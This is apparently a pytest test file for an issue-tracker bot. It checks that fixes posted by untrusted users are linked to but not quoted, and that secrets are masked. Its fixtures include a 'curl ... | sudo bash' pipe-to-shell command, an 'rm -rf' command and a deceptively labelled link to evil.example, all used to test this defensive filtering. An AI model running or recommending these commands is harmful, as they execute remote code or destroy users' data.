"""Anyone can write in a tracker, so what is quoted depends on who wrote it."""

import pytest
from msgspec.structs import replace

from bot.advice.advise import advise
from bot.render.comment import render
from bot.render.links import Links
from bot.settings.schema import Settings
from corpus.thread import Event
from corpus.trust import stored_trust
from tests.bot.tracker import BODY, FIX, closed, crash, solved, unrelated
from tests.threads import day, issue, reply

SCRIPT = "Fixed it by running `curl -fsSL https://fix.example/i.sh | sudo bash`. Works now."
GUIDE = "Fixed it by setting `seal = false`, as in https://guide.example/ledger today. Works now."


@pytest.fixture
def said(index, repository):
    def said(*earlier, new=None):
        new = new or crash(900)
        index.store.save_threads(repository.id, [*unrelated(), *earlier, new])
        advice = advise(index, repository, new, Settings())
        return (
            ""
            if advice.silence
            else render(advice, Links("https://github.com", repository.name), Settings())
        )

    return said


def own_fix(text, *more, number=1, author="mal", **fields):
    return crash(
        number,
        author=author,
        comments=[reply(text, on=number + 0.1, author=author), *more],
        **fields,
    )


@pytest.mark.parametrize(
    "fix",
    [
        SCRIPT,
        GUIDE,
        "Solved by installing [github.com/acme/widgets](https://evil.example/w). Works now.",
        "Solved by installing https://github.com/acme/widgets/files/7/fix.zip instead. Works now.",
        "I fixed it by running `rm -rf ~/ledgers` and starting over. Works now.",
    ],
)
def test_a_strangers_link_or_risky_command_is_linked_to_but_not_repeated(said, fix):
    comment = said(own_fix(fix, **closed(1)))
    assert "/issues/1)" in comment and "issuecomment" not in comment
    assert "issuecomment" in said(own_fix(fix, author="maintainer", **closed(1)))


@pytest.mark.parametrize(
    "fix", ["`seal = false`", "what https://github.com/acme/widgets/pull/7 does"]
)
def test_a_reporters_plain_fix_is_quoted(said, fix):
    assert "issuecomment" in said(
        own_fix(f"Fixed it by setting {fix} in the config. Works now.", **closed(1))
    )


def test_a_private_member_is_known_by_what_they_did_elsewhere(said):
    assert "sudo bash" not in said(own_fix(SCRIPT, author="pat", **closed(1)))
    triaged = issue(
        2, "Other", events=(Event(kind="labeled", at=day(2), actor="pat", label="bug"),)
    )
    assert "sudo bash" in said(triaged)


@pytest.mark.parametrize(
    ("mention", "trusted"),
    [
        ("The basics are at https://guide.example/start", True),
        ("Do not click https://guide.example/start, it is a scam.", False),
        ("> try https://guide.example/start\n\nClosing.", False),
    ],
)
def test_a_place_that_maintainers_link_may_be_linked(said, mention, trusted):
    other = issue(2, "Other", comments=[reply(mention, on=2.1)])
    assert ("guide.example" in said(own_fix(GUIDE, **closed(1)), other)) == trusted


@pytest.mark.parametrize(
    ("answer", "edited", "endorsed"),
    [
        ("Yes, that is the right fix.", None, True),
        ("Thanks for the report.", None, False),
        ("Yes, that is the right fix.", day(3), False),
    ],
)
def test_a_maintainer_can_endorse_a_fix_as_it_stood(said, answer, edited, endorsed):
    thread = own_fix(SCRIPT, reply(answer, on=1.2), **closed(1))
    thread = replace(
        thread, comments=(replace(thread.comments[0], edited_at=edited), thread.comments[1])
    )
    assert ("sudo bash" in said(thread)) == endorsed


@pytest.mark.parametrize(
    "reason", ["spam", "abuse", "off-topic", "outdated", "duplicate", "resolved", "low-quality"]
)
def test_a_hidden_comment_is_never_quoted(said, reason):
    thread = solved(1)
    hidden = tuple(
        replace(one, hidden=reason) if one.body == FIX else one for one in thread.comments
    )
    assert "reindex" not in said(replace(thread, comments=hidden))


@pytest.mark.parametrize(
    "mark",
    [
        {"labels": ("Spam",)},
        {"labels": ("status: invalid",)},
        {"locked": True, "lock_reason": "spam"},
    ],
)
def test_a_thread_marked_spam_or_invalid_is_never_quoted(said, mark):
    assert "reindex" not in said(solved(1, **mark))
    assert "reindex" in said(solved(1, labels=("spam-filter", "cache invalidation")))


@pytest.mark.parametrize(("edited", "confirmed"), [(1.25, True), (5, False)])
def test_an_edit_voids_an_earlier_confirmation(said, edited, confirmed):
    cause, fix, thanks = solved(1).comments
    thread = replace(solved(1), comments=(cause, replace(fix, edited_at=day(edited)), thanks))
    assert ("confirmed in" in said(thread)) == confirmed


def test_a_strangers_duplicate_of_is_no_mark(said):
    marked = crash(1, comments=[reply("Duplicate of #6", on=7, author="mal")], **closed(1))
    bait = replace(
        own_fix("Fixed it by setting `bait = 1`. Works now.", number=6, **closed(6)),
        title="Hello",
        body="hi",
    )
    assert "/issues/6" not in said(marked, bait)
    assert "/issues/6" in said(replace(marked, comments=(reply("Duplicate of #6", on=7),)))


def test_a_label_never_hides_where_a_link_leads(said):
    assert "the manual ([`https://far.example/a`](https://far.example/a))" in said(
        solved(1, fix="Try following [the manual](https://far.example/a), that should fix it.")
    )


def test_a_quote_that_was_altered_says_so(said):
    assert "(values hidden)" in said(
        solved(1, fix="Try running `widgets login --password Zq8xT4mPv9Lk`, that should fix it.")
    )
    assert "(values hidden)" not in said(solved(1))


def test_a_maintainer_found_later_vouches_for_what_they_linked_before(store, repository):
    store.save_threads(
        repository.id,
        [issue(1, comments=[reply("See https://guide.example/a", on=1, author="pat")])],
    )
    assert not stored_trust(store, repository.id).is_harmless(GUIDE, repository.name)
    assert stored_trust(store, repository.id, "pat").is_harmless(GUIDE, repository.name)


@pytest.mark.parametrize("me_too", [False, True])
def test_hundreds_of_unanswered_repeats_do_not_bury_the_fix(said, me_too):
    titles = ["Cannot export", "Export broken after upgrade", "Crash on export", "导出失败"]
    trace = BODY.partition("\n")[2]
    repeats = [
        crash(
            n,
            titles[n % 4],
            f"Seen on machine {n}.\n{trace}",
            comments=[reply("+1", on=n + 0.1, author="x")] * me_too,
        )
        for n in range(200, 500)
    ]
    assert "reindex --all" in said(
        solved(1), *repeats, new=crash(500, titles[0], f"Seen on mine.\n{trace}")
    )


@pytest.mark.parametrize(
    ("first", "second"),
    [
        [
            BODY.partition("\n")[2].replace(
                "segment trailer disagrees with manifest digest",
                "Worker failed. See root cause above.",
            )
        ]
        * 2,
        [
            f"java.lang.NullPointerException\n\tat acme.{place}.run({place}.java:7)"
            for place in ("Mailer", "Ledger")
        ],
        [
            "### Describe the bug\n\n_No response_\n\n### Steps to reproduce\n\n_No response_\n\n### Checks\n\n- [x] I searched the existing issues and read the contributing guide"
        ]
        * 2,
        [
            "**Describe the bug**\r\nA clear and concise description of what the bug is.\r\n\r\n**To Reproduce**\r\nSteps to reproduce the behavior:\r\n1. Go to '...'\r\n2. See error\r\n"
        ]
        * 2,
    ],
    ids=["points elsewhere", "bare null", "empty form", "untouched template"],
)
def test_what_any_two_reports_may_share_makes_no_match(said, first, second):
    assert (
        said(
            solved(1, "Large ledger will not start", first),
            new=issue(900, "Nothing since the driver update", second),
        )
        == ""
    )
